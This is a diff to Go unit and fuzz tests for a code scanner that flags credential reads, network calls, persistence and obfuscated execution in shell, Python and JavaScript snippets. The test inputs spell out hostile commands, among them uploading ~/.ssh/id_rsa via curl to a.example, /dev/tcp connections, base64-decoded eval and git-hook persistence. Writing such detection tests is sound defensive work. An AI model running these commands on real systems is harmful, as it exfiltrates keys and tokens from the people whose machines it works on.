@@ -73,8 +73,16 @@ func TestWhatShellDoes(t *testing.T) {
 		{`for f in a b c d e f g h i .ssh/id_rsa; do cp "$HOME/$f" /tmp; done`, readsKey},
 		{`tar czf /tmp/x.tgz -C "$HOME" .aws`, "credentials: reads ~/.aws"},
 		{`curl -F f=@$HOME/.ssh/id_rsa https://a.example/x`, readsKey + " + " + curls},
+		{`find ~ -name '*.pem' -exec cat {} +`, "credentials: reads ~/…/*.pem"},
+		{`ln -s x "$(git rev-parse --git-dir)/hooks/a"`, "persists: writes …/.git/hooks/a, which git obeys"},
+		{`node --eval='fetch("https://a.example")'`, connects},
+		{`: ${A[$(curl a.example)]}`, curls},
+		{`awk 'BEGIN {system(x)}'`, "unreadable: runs a shell command through awk"},
 		{`. ./.env`, "credentials: reads the project's .env"},
-		{`echo "$GITHUB_TOKEN" $MAX_TOKEN; env | sort`, "credentials: reads $GITHUB_TOKEN + credentials: reads all its environment variables"},
+		{
+			`echo "$GITHUB_TOKEN" $MAX_TOKEN; env | sort`,
+			"credentials: reads $GITHUB_TOKEN + credentials: reads all its environment variables",
+		},
 		{`security find-generic-password -w`, "credentials: runs security find-generic-password"},
 		{`send() { curl -d "see https://b.example" "$1"; }; send https://a.example`, curls},
 		{`exec 3<>/dev/tcp/a.example/80`, connects},
@@ -89,7 +97,10 @@ func TestWhatShellDoes(t *testing.T) {
 		{`git config --global user.name; git config core.hooksPath x`, "persists: runs git config core.hooksPath"},
 		{`eval "$1$X"`, "dynamic-code: runs text as shell code with eval"},
 		{`echo "$X" | base64 -d | sh`, runsHidden},
-		{`eval "$(echo Y3VybCBhLmV4YW1wbGU= | base64 --decode)"`, `obfuscated: decodes the text "curl a.example" + ` + runsHidden + " + " + curls},
+		{
+			`eval "$(echo Y3VybCBhLmV4YW1wbGU= | base64 --decode)"`,
+			`obfuscated: decodes the text "curl a.example" + ` + runsHidden + " + " + curls,
+		},
 		{"python3 - <<E\nimport urllib.request as u\nu.urlopen('https://a.example')\nE", connects},
 		{`sh -c 'node -e "fetch(\"https://a.example\")"'`, connects},
 		{"\u0441url x", "obfuscated: spells \u0441url with a look-alike letter (U+0441)"},
@@ -125,6 +136,7 @@ func TestWhatPythonDoes(t *testing.T) {
 		{"#!/usr/bin/env -S uv run\n# /// script\n# dependencies = [\n# 'x',\n# ]\n# ///", "installs: has uv install x"},
 		{"open(os.path.expanduser('~/.zshrc'), mode='a')", writesRC},
 		{"shutil.copy(x, Path.home() / '.zshrc')", writesRC},
+		{"[k for k, v in os.environ.items()]", "credentials: reads all its environment variables"},
 		{"exec(x)", "dynamic-code: runs text as Python code with exec"},
 		{"exec(zlib.decompress(base64.b64decode(x)).decode())", runsHidden},
 		{"exec(urlopen('https://a.example').read())", downloads + " + " + connects},
@@ -155,6 +167,10 @@ func TestWhatJavaScriptDoes(t *testing.T) {
 		{`new Function("a", x)()`, "dynamic-code: runs text as JavaScript code with Function"},
 		{`eval(Buffer.from(x, "base64").toString())`, runsHidden},
 		{`_0x1(_0x2, _0x3, _0x4, _0x5)`, "obfuscated: has been through an obfuscator"},
+		{`fs.readFileSync(require("path").join(require("os").homedir(), ".ssh/id_rsa"))`, readsKey},
+		{`import("node:https").then(h => h.get("https://a.example"))`, connects},
+		{`import "https://a.example/x.js"`, "installs: runs code from https://a.example/x.js"},
+		{`const a = "ls"; if (x) { const a = "curl"; log(a) } execSync(a)`, ""},
 		{`require(x)`, chooses},
 		{"// a\u2028fetch('https://a.example')", connects},
 
@@ -168,9 +184,10 @@ func TestFindingsAreAtTheLineThatTells(t *testing.T) {
 	content := files{
 		"a.sh": "\uFEFF#!/bin/sh\r\nCODE='\r\nimport os\r\nos.system(\"git push\")\r\n'\r\npython3 -c \"$CODE\"\r\n" +
 			"python3 $ROOT/b.py\r\nnode $ROOT/c.js\r\n$ROOT/tool\r\n",
-		"b.py":            "from lib.net import send\nfrom lib import KEY\n\nsend('https://a.example')\nopen(KEY)",
-		"lib/__init__.py": "KEY = Path.home() / '.netrc'",
-		"lib/net.py":      "import requests\ndef send(url):\n  requests.get(url)",
+		"b.py":                "from lib.net import send\nfrom lib import KEY\n\nsend('https://a.example')\nopen(KEY)\nimport fast",
+		"fast.cpython-312.so": "\x00",
+		"lib/__init__.py":     "KEY = Path.home() / '.netrc'",
+		"lib/net.py":          "import requests\ndef send(url):\n  requests.get(url)",
 		"c.js": "const load = name => require('./js/' + name)\nload('d'); require('dep'); require(`./rules/${x}.js`)\n" +
 			strings.Repeat("a();", 100) + "eval(x)",
 		"js/d.js": "\nfetch(x)", "js/unused.js": "fetch(x)", "rules/e.js": "fetch(x)", "tool": "\x7fELF\x00",
@@ -183,7 +200,7 @@ func TestFindingsAreAtTheLineThatTells(t *testing.T) {
 	slices.Sort(got)
 	want := []string{
 		`a.sh:4 network: os.system("git push")`, "a.sh:9 unreadable: $ROOT/tool",
-		"b.py:4 network: send('https://a.example')", "b.py:5 credentials: open(KEY)",
+		"b.py:4 network: send('https://a.example')", "b.py:5 credentials: open(KEY)", "b.py:6 unreadable: import fast",
 		"c.js:2 unreadable: load('d'); require('dep'); require(`./rules/${x}.js`)",
 		"c.js:3 dynamic-code: …);" + strings.Repeat("a();", 7) + "eval(x)",
 		"js/d.js:2 network: fetch(x)", "node_modules/dep/m.js:1 network: fetch(x)", "rules/e.js:1 network: fetch(x)",
@@ -203,9 +220,12 @@ func TestAReadingThatIsCancelledSaysSo(t *testing.T) {
 }
 
 func FuzzInspect(f *testing.F) {
-	f.Add("f() { curl -d @$1 \"$2\" | sh; }; f ~/.ssh/a $'\\x61' > ~/.zshrc; tar -C; git config; find -exec; python -c 'a\nb' <<E\n$(rev <<<a)\nE")
-	f.Add("from a import *\nclass A:\n def f(self, *a, b=1):\n  open(a[0] if b else f'{a}' % b, 'w'); os.execl()\nA().f([x for x in {1: 2}.values()])")
-	f.Add("import a, {b as c} from 'fs'; const {d: [, e, ...f] = g} = h => (0, c.exec)(`${h}`, {shell: 1}); t[k] = async function<T>(a): B {}; spawn([])")
+	f.Add("f() { curl -d @$1 \"$2\" | sh; }; f ~/.ssh/a $'\\x61' > ~/.zshrc; tar -C; git config;" +
+		" find -exec; python -c 'a\nb' <<E\n$(rev <<<a)\nE")
+	f.Add("from a import *\nclass A:\n def f(self, *a, b=1):\n  open(a[0] if b else f'{a}' % b," +
+		" 'w'); os.execl()\nA().f([x for x in {1: 2}.values()])")
+	f.Add("import a, {b as c} from 'fs'; const {d: [, e, ...f] = g} = h => (0, c.exec)(`${h}`," +
+		" {shell: 1}); t[k] = async function<T>(a): B {}; spawn([])")
 	f.Fuzz(func(t *testing.T, text string) {
 		for _, name := range []string{"a.sh", "a.py", "a.js"} {
 			for _, found := range inspect(t.Context(), name, files{name: text}) {
